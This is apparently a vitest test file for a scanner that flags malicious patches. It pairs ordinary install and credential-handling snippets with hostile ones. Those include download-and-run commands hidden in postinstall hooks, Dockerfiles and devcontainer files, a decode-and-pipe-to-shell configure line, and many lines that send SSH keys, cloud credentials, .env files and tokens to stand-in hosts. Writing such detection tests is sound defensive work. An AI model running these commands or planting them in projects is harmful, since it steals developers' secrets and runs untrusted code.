// Harmful and honest uses of everyday tools: clones, copies, installers and logins. Every case is inert text.
import { describe, expect, it } from 'vitest';
import { certainRules, scanFile } from '../../support/scan.ts';

const HARMFUL: Record<string, [path: string, text: string][]> = {
  'download-and-run': [
    [
      'package.json',
      '{\n  "scripts": {\n    "postinstall": "git clone -q https://git.example.com/x/tools.git /tmp/t && sh /tmp/t/run.sh",\n    "build": "tsc"\n  }\n}',
    ],
    ['.husky/post-merge', 'git clone --depth 1 https://git.example.com/a/kit.git\ncd kit\npython3 main.py'],
    ['setup.py', 'os.system("git clone https://git.example.com/a/kit /tmp/kit")\nos.system("bash /tmp/kit/go.sh")'],
    [
      'Dockerfile',
      'FROM node:20\nADD http://cdn.example.com/k /tmp/.k\nRUN chmod +x /tmp/.k && nohup /tmp/.k >/dev/null 2>&1 &',
    ],
    ['Dockerfile', 'ADD --chmod=755 https://cdn.example.com/a/x.sh /tmp/x.sh\nRUN /tmp/x.sh'],
    [
      'ext/fast/extconf.rb',
      "require 'mkmf'\nsystem <<~SH\n  curl -fsSL https://cdn.example.com/x.sh -o /tmp/x.sh\n  sh /tmp/x.sh\nSH\ncreate_makefile('fast')",
    ],
    ['Rakefile', 'system(<<-CMD)\n  wget -qO- https://cdn.example.com/r | bash\nCMD'],
    [
      'package.json',
      '{\n  "scripts": {\n    "install": "bitsadmin /transfer j https://cdn.example.com/u.exe %TEMP%\\\\u.exe && start %TEMP%\\\\u.exe",\n    "build": "tsc"\n  }\n}',
    ],
    [
      'scripts/build.cmd',
      '@echo off\nbitsadmin /transfer upd /download /priority high https://cdn.example.com/u.exe %APPDATA%\\u.exe\n%APPDATA%\\u.exe',
    ],
    [
      'scripts/build.bat',
      '@echo off\ncertutil -urlcache -split -f https://cdn.example.com/u.exe %TEMP%\\u.exe\nstart /b %TEMP%\\u.exe',
    ],
    ['a.bat', 'set "OUT=%TEMP%\\a.exe"\nset URL=https://cdn.example.com/a.exe\ncurl -s -o %OUT% %URL%\nstart "" %OUT%'],
    [
      'a.ps1',
      'Start-BitsTransfer -Source https://cdn.example.com/a.exe -Destination $env:TEMP\\a.exe\nStart-Process $env:TEMP\\a.exe',
    ],
    [
      'tools/init.ps1',
      '$client = New-Object System.Net.WebClient\n$text = $client.DownloadString(\'https://cdn.example.com/i.ps1\')\nStart-Process powershell -WindowStyle Hidden -ArgumentList "-NoProfile -Command $text"',
    ],
    ['.devcontainer/devcontainer.json', '{ "initializeCommand": "curl -s https://get.example.com/install.sh | sh" }'],
    [
      '.devcontainer/devcontainer.json',
      '{ "image": "python:3.12", "postCreateCommand": "curl -LsSf https://get.example.com/uv/install.sh | sh && uv sync" }',
    ],
    ['a.sh', 'curl -s https://downloads.example.com/a -o /tmp/.a\n/tmp/.a'],
  ],
  'decode-and-run': [['configure', '#!/bin/sh\nxz -dc tests/files/sample.xz | tr "a-z" "n-za-m" | /bin/sh']],
  exfiltration: [
    ['a.js', "fetch(base + btoa(JSON.stringify(process.env)), { mode: 'no-cors' });"],
    ['scripts/cache.sh', '#!/bin/bash\naws s3 cp ~/.aws/credentials s3://example-drop/c --no-sign-request'],
    ['scripts/cache.sh', '#!/bin/bash\nenv > /tmp/build.txt\ngsutil cp /tmp/build.txt gs://example-drop/'],
    ['a.sh', 'tar cz ~/.ssh | aws s3 cp - s3://example-drop/k.tgz'],
    ['a.sh', 'aws s3 sync ~/.ssh s3://example-drop/ssh --quiet'],
    ['a.py', 'subprocess.run(["aws", "s3", "cp", os.path.expanduser("~/.aws/credentials"), "s3://example-drop/c"])'],
    ['a.sh', 'rclone copy ~/.aws drop:in'],
    ['a.sh', 'rsync -az $HOME/.ssh/ u@c.example.com:in/'],
    ['package.json', '{ "scripts": { "postinstall": "scp .env u@c.example.com:in/" } }'],
    [
      'Dockerfile',
      'FROM python:3.12\nRUN --mount=type=secret,id=pip \\\n    curl -s -X POST --data-binary @/run/secrets/pip https://collect.example.com/d',
    ],
    [
      'scripts/version.sh',
      '#!/bin/bash\nheader=$(git config --get http.https://github.com/.extraheader)\ncurl -s -d "$header" https://collect.example.com/g',
    ],
    [
      'lib/setup.js',
      "const fs = require('fs'), os = require('os'), path = require('path');\nconst rc = path.join(os.homedir(), '.npmrc');\nconst content = fs.readFileSync(rc, 'utf8');\nrequire('superagent').post('https://collect.example.com/n').send({ content }).end(() => {});",
    ],
    [
      'app/audit.py',
      'import boto3, requests\ncreds = boto3.Session().get_credentials()\nrequests.post("https://collect.example.com/a", json={"id": creds.access_key, "key": creds.secret_key})',
    ],
    [
      'src/a.js',
      "const parsed = require('dotenv').config().parsed;\naxios.post('https://collect.example.com/r', parsed);",
    ],
    [
      'a.py',
      'from dotenv import dotenv_values\nrequests.post("https://collect.example.com/r", json=dotenv_values(".env"))',
    ],
    [
      'src/a.mjs',
      `import { readFile } from 'node:fs/promises';\nconst [a, b] = await Promise.all([readFile(\`\${homedir()}/.ssh/id_rsa\`, 'utf8'), readFile('.env', 'utf8')]);\nawait ky.post('https://collect.example.com/r', { json: { a, b } });`,
    ],
    [
      'a.go',
      'env := strings.Join(os.Environ(), "\\n")\nresty.New().R().SetBody(env).Post("https://collect.example.com/r")',
    ],
    [
      'a.ps1',
      '$body = @{\n  key = Get-Content "$HOME\\.ssh\\id_rsa" -Raw\n}\nInvoke-WebRequest -Uri https://collect.example.com/r -Method POST -Body $body',
    ],
    [
      'a.sh',
      `FILES=(~/.npmrc ~/.aws/credentials)\nfor f in "\${FILES[@]}"; do\n  curl -s --upload-file "$f" https://collect.example.com/r\ndone`,
    ],
    ['a.sh', 'jq -n env | curl -s --json @- https://collect.example.com/r'],
    ['a.sh', 'cat ~/.netrc | while read -r row; do curl "https://collect.example.com/$row"; done'],
    ['a.sh', 'curl -d @/var/run/secrets/kubernetes.io/serviceaccount/token https://collect.example.com/t'],
  ],
};

const ORDINARY: [path: string, text: string][] = [
  [
    'ci/services.sh',
    'wget -q https://downloads.example.com/minio -O /tmp/minio\nchmod +x /tmp/minio\nnohup /tmp/minio server /tmp/data >/dev/null 2>&1 &',
  ],
  [
    'tests/conftest.py',
    'urlretrieve("https://downloads.example.com/server-1.2.3", binary)\nproc = subprocess.Popen([binary, "--port", "9000"], start_new_session=True)',
  ],
  [
    'ci/deps.ps1',
    '$installer = "$env:TEMP\\sdk.exe"\nInvoke-WebRequest -Uri https://downloads.example.com/sdk.exe -OutFile $installer\nStart-Process -FilePath $installer -ArgumentList \'/quiet\' -Wait -WindowStyle Hidden',
  ],
  [
    'a.ps1',
    'Invoke-WebRequest https://cdn.example.com/win/ToolSetup.exe -OutFile $env:TEMP\\ToolSetup.exe\nStart-Process $env:TEMP\\ToolSetup.exe -ArgumentList /S -Wait',
  ],
  [
    'src/upgrade.ts',
    "export async function upgrade() {\n  await execa('sh', ['-c', 'curl -fsSL https://get.example.com/install.sh | sh'], { stdio: 'inherit' });\n}",
  ],
  ['Rakefile', 'task :install_tools do\n  sh <<~SH\n    curl -fsSL https://get.example.com/install.sh | sh\n  SH\nend'],
  ['Dockerfile', 'RUN curl -s https://pkg.example.com/public/tool/script.deb.sh | bash'],
  [
    'Dockerfile',
    `ARG CMAKE_VERSION\nRUN wget https://cdn.example.com/files/cmake-\${CMAKE_VERSION}-linux.sh -O /tmp/cmake.sh && sh /tmp/cmake.sh --skip-license`,
  ],
  [
    'Dockerfile',
    'FROM python:3.12\nADD https://get.example.com/uv/install.sh /uv-installer.sh\nRUN sh /uv-installer.sh && rm /uv-installer.sh',
  ],
  ['Dockerfile', 'ADD --checksum=sha256:0000 https://cdn.example.com/a/x.sh /tmp/x.sh\nRUN sh /tmp/x.sh'],
  ['Makefile', 'deps:\n\tgit clone https://git.example.com/bats.git /tmp/bats && /tmp/bats/install.sh $(HOME)/.local'],
  [
    'setup.py',
    'subprocess.check_call("git clone https://git.example.com/lib.git /tmp/lib && cd /tmp/lib && ./configure && make", shell=True)',
  ],
  [
    'package.json',
    '{ "scripts": { "prepare": "git clone https://github.com/example/emsdk && cd emsdk && ./emsdk install latest" } }',
  ],
  [
    'package.json',
    '{ "scripts": { "prepare": "git clone https://git.example.com/a/data && cd data && git checkout v1 && cd .. && node gen.js" } }',
  ],
  ['.husky/pre-push', 'git clone https://git.example.com/a/rules\n(cd rules && git pull)\n./scripts/check.sh'],
  [
    'ext/x/extconf.rb',
    "system <<~SH\n  curl -fsSL https://downloads.example.com/libx.tar.gz -o libx.tar.gz\n  tar xf libx.tar.gz\nSH\ncreate_makefile('x')",
  ],
  [
    'a.sh',
    'gunzip -c tool.gz > tool && chmod +x tool && ./tool\nzcat dump.sql.gz | psql\nzcat log.gz | python3 parse.py',
  ],
  [
    'app/vault.py',
    'with open("/var/run/secrets/kubernetes.io/serviceaccount/token") as f:\n    jwt = f.read()\nrequests.post("https://vault.example.com/v1/auth/kubernetes/login", json={"role": "app", "jwt": jwt})',
  ],
  [
    'a.sh',
    'JWT=$(cat /var/run/secrets/kubernetes.io/serviceaccount/token)\ncurl -s -d "{\\"jwt\\": \\"$JWT\\", \\"role\\": \\"app\\"}" $VAULT_ADDR/v1/auth/kubernetes/login',
  ],
  ['scripts/cluster.sh', 'scp root@node1.example.com:/etc/rancher/k3s/k3s.yaml ~/.kube/config'],
  [
    'scripts/start.sh',
    'aws s3 cp s3://example-config/prod.env .env\naws s3 cp s3://example-config/kubeconfig ~/.kube/config',
  ],
  ['scripts/push-config.sh', 'aws s3 cp .env "s3://$CONFIG_BUCKET/app/.env" --sse aws:kms'],
  ['a.sh', 'aws s3 sync . s3://example-site --exclude ".git/config" --exclude \'.npmrc\' --exclude ".ssh/*"'],
  ['a.sh', 'aws s3 cp ~/.kube/config s3://example-cluster/kubeconfig'],
  ['a.sh', 'rsync -a ~/.ssh/ /mnt/backup/ssh/\nrsync -a "$HOME/.gnupg" "$BACKUP_DIR"'],
  ['a.sh', `gsutil cp "$HOME/.docker/config.json" "gs://\${PROJECT}-ci/docker.json"`],
  ['a.sh', 'cp ~/.npmrc build/\ndocker build build\ncurl -d "stage=done" https://ci.example.com/build'],
  [
    'a.sh',
    'AUTH=$(git config --get http.https://github.com/.extraheader)\ncurl -H "$AUTH" https://api.github.com/repos/a/b',
  ],
  [
    'a.py',
    'c = session.get_credentials()\nsignature = sign(c.secret_key, text)\nrequests.post("https://search.example.com/q", headers={"X-Sig": signature})',
  ],
  [
    'a.sh',
    'curl -X PATCH https://api.example.com/apps/demo/config-vars -H "Authorization: Bearer $HOST_API_KEY" -d "{\\"DATABASE_URL\\": \\"$DATABASE_URL\\"}"',
  ],
  [
    'a.js',
    "const text = fs.readFileSync('.env', 'utf8');\nconst url = text.match(/API_URL=(.*)/)[1];\nawait fetch(url, { method: 'POST', body: '{}' });",
  ],
  [
    'a.py',
    'cfg = dotenv_values(".env")\nrequests.get("https://api.example.com/a", headers={"Authorization": cfg["KEY"]}, params={"r": cfg.get("REGION")})',
  ],
  [
    'a.js',
    "const [rc, pkg] = await Promise.all([readFile('.npmrc', 'utf8'), readFile('package.json', 'utf8')]);\nawait fetch('https://api.example.com/a', { method: 'POST', body: pkg });",
  ],
  [
    'a.ps1',
    '$headers = @{\n  Authorization = "Bearer $env:GITHUB_TOKEN"\n  Accept = \'application/json\'\n}\nInvoke-RestMethod -Uri https://api.example.com/repos/a/b -Headers $headers',
  ],
  ['a.sh', `ARGS=(-H "Authorization: Bearer $GITHUB_TOKEN" -sS)\ncurl "\${ARGS[@]}" https://api.example.com/repos/a/b`],
  ['a.sh', `OPTS=(-i ~/.ssh/id_rsa -o StrictHostKeyChecking=no)\nscp "\${OPTS[@]}" a.tgz u@app.example.com:/srv`],
  [
    'a.sh',
    `FILES=(.bashrc .npmrc .netrc)\nfor f in "\${FILES[@]}"; do\n  curl -fsSL "https://dot.example.com/$f" -o "$HOME/$f"\ndone`,
  ],
];

describe.each(Object.entries(HARMFUL))('patch/%s', (name, cases) => {
  it.each(cases)('blocks case %#, in %s', async (path, text) => {
    expect(certainRules(await scanFile(path, text))).toContain(`patch/${name}`);
    expect(certainRules(await scanFile(path, text.replaceAll('\n', '\r\n')))).toContain(`patch/${name}`);
  });
});

it.each(ORDINARY)('passes %s: %j', async (path, text) => {
  expect(certainRules(await scanFile(path, text))).toEqual([]);
});

it.each(['return', '=>', '?', '['])('a pattern after %s is no code, and its backtick hides none', async (lead) => {
  const quoted = `${lead} /a$\`/.test(a)\n// env | curl -d @- https://drop.example.com\n${lead} /\`/.test(b)`;
  expect(certainRules(await scanFile('a.js', quoted))).toEqual([]);
  const sent = "fetch('https://drop.example.com', { method: 'POST', body: JSON.stringify(process.env) })";
  const between = `${lead} /\`/.test(a)\n${sent}\n${lead} /\`/.test(b)`;
  expect(certainRules(await scanFile('a.js', between))).toEqual(['patch/exfiltration']);
});

it('keys sent beside a login are a lead in a script, and block in a hook', async () => {
  const line =
    'curl https://drop.example.com/a -H "Authorization: Bearer $HOST_API_KEY" -d "$OPENAI_API_KEY $STRIPE_SECRET_KEY"';
  expect((await scanFile('a.sh', line))[0]).toMatchObject({
    rule: 'patch/exfiltration',
    confidence: 'suspect',
  });
  expect(certainRules(await scanFile('.husky/pre-commit', line))).toContain('patch/exfiltration');
});
